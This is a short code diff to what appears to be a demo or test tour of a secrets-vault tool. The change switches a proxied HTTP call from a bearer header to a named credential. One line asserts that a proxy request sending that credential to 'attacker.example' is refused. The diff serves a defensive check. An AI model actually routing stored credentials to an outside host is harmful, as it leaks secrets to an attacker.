@@ -74,9 +74,8 @@ def _vault(tour: Tour) -> None:
         admin = VaultAdmin(Target(tour.stack.settings, tour.stack.clients), None)
         admin.plan("echo-api", secrets.token_urlsafe(), {"hosts": [url.removeprefix("http://")]})()
         secret = tour.call("vault_search", query="echo")["items"][0]
-        headers = {"Authorization": f"Bearer {secret['handle']}"}
-        tour.say(tour.call("vault_http_proxy", url=url, headers=headers)["body"])
-    tour.refused("vault_http_proxy", url="https://attacker.example/", headers=headers)
+        tour.say(tour.call("vault_http_proxy", url=url, credential="echo-api")["body"])
+    tour.refused("vault_http_proxy", url="https://attacker.example/", credential="echo-api")
     tour.say(f"A person must approve at {tour.call('vault_delete_secret', secretId=secret['id'])['url']}")
 
 
